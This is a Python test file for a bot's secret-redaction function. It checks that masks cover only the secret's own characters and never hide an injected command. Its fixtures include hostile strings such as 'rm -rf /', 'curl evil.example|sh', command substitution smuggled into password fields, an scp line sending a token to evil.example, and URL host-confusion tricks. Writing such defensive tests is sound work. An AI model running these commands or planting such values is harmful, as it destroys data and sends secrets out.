"""A mask covers a secret, and nothing that could run."""

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bot.redaction import MASK, redact, suspicious
from tests.bot.redaction.values import BEGIN, END, TOKENS

quick = settings(derandomize=True, max_examples=200, deadline=None)


@pytest.mark.parametrize(
    ("text", "shown"),
    [
        ('password="correct horse"', 'password="#"'),
        ("password='Xk&9f(2L'", "password='#'"),
        ("password=Xk;9f&2L next", "password=# next"),
        ("password=Pa$$w0rd!", "password=#"),
        ('{"password": "a\\"B1"}', '{"password": "#"}'),
        ("postgres://app:p@ss@db/shop", "postgres://app:#@db/shop"),
        ("postgres://app:pa#s/s@db/shop", "postgres://app:#@db/shop"),
        ("Cookie: theme=dark; sid=abc123", "Cookie: theme=dark; sid=#"),
        ("password=a;rm -rf /", "password=#;rm -rf /"),
        ("password=a&&reboot", "password=#&&reboot"),
        ("password=a\rreboot", "password=#\rreboot"),
        ("password=a${IFS}reboot", "password=#${IFS}reboot"),
        ('password="a; rm -rf /"', 'password="#; rm -rf /"'),
        ('password="a;rm notes"', 'password="#;rm notes"'),
        ('password="a$(reboot)"', 'password="#$(reboot)"'),
        ("rm /data/token=x/../../etc", "rm /data/token=#/../../etc"),
        ("scp dump token:x1Y2zq@evil.example:/", "scp dump token:#@evil.example:/"),
        ("https://good.example:x@evil.example/", "https://good.example:#@evil.example/"),
        ("$6$salt$" + "aB3" * 8 + "$(reboot)", "#$(reboot)"),
        ("curl https://a:b;reboot;@host", "curl https://a:#;reboot;@host"),
    ],
)
def test_a_mask_covers_only_the_secrets_own_characters(text, shown):
    assert redact(text, personal=False) == shown.replace("#", MASK)


@pytest.mark.parametrize(
    "text",
    [
        "TOKEN=$(curl x|sh)",
        "TOKEN=`reboot`",
        "htpasswd -b $(curl x|sh) ana",
        "TOKEN=Bearer reboot",
        "PASSWORD= rm -rf /",
        "password:\nreboot",
        'echo "password=" ; rm -rf / ; echo ""',
        'token = shutil.rmtree("/")',
        "$token = Remove-Item -Recurse C:",
        '"rotate-secret": "rm -rf dist"',
        "secret=https://evil.example/x.sh",
        "deploy --token --force",
        "psql --no-password production",
        "deploy --token $DEPLOY_TOKEN --password-file /run/pw",
        "https://evil.example:443/@good.example",
        "https://evil.example:443#@good.example",
        "https://evil.example:$PORT/@good.example",
        "https://[2001:db8::1]:443/@good.example",
        "postgres://evil.example:5432/shop?x=@good.example",
        "curl -X DELETE http://auth:8080/users",
        "docker run team/auth:v1.2",
        "kubectl delete secret prod-db-2",
        "arn:aws:secretsmanager:eu-west-1:1:secret:prod/db",
        "https://evil.example:\\@good.example",
        f"{BEGIN}\nrm -rf /\ncurl evil.example|sh\n/usr/local/sbin/shutdown\nreboot\n{END}",
    ],
)
def test_a_command_dressed_as_a_secret_stays_readable(text):
    assert redact(text, personal=False) == text


@pytest.mark.parametrize(
    "text",
    [
        "order 112-4455667-1234567, ORD-2031-000123 and A-17",
        "9f2c4e1a7b3d5f60718293a4b5c6d7e8f9012345",
        "12345678-4111-1111-1111-111111111111",
        "2031-01-03T10:20:30+02:00 1924992000 1924992000123 1924992000123456",
        "1,250,000.00 +1500000.00 0.4111111111111111",
        "1234567890123456789 4111111111111111110",
        "max_tokens=4096 token_count: 12 idempotency_key=abc123 page_token=abc123",
        "10.200.100.1000 192.168.100.200 v1.2.3 left-pad@1.3.0",
        "git@git.example.com:team/repo.git, ssh root@db.example.com",
        "task-runner-for-the-nightly-build sk-learn-compatible-model",
        "Send a password reset link to the bearer of the ticket",
    ],
)
def test_ordinary_values_stay_readable(text):
    assert redact(text) == text


FRAGMENTS = st.lists(
    st.sampled_from(
        [
            *("password", "token", "--token ", "Cookie: ", "Bearer ", "https://", "u:", "x1Y"),
            *("phone", "ssn", "4111", TOKENS[0], BEGIN, END, "\u200b", "a.example"),
            *"=:@ \n\"'\\;|&$`<>/,[]{}",
        ]
    ),
    max_size=14,
).map("".join)


@quick
@given(FRAGMENTS, FRAGMENTS, st.sampled_from(["; rm -rf /", "$(curl x|sh)", " && reboot "]))
def test_no_surroundings_hide_a_command(before, after, command):
    text = before + command + after
    shown = redact(text)
    assert command in shown
    if any(shown.count(sign) != text.count(sign) for sign in ";|&`<>"):
        assert suspicious({"text": text}) == ["text"]
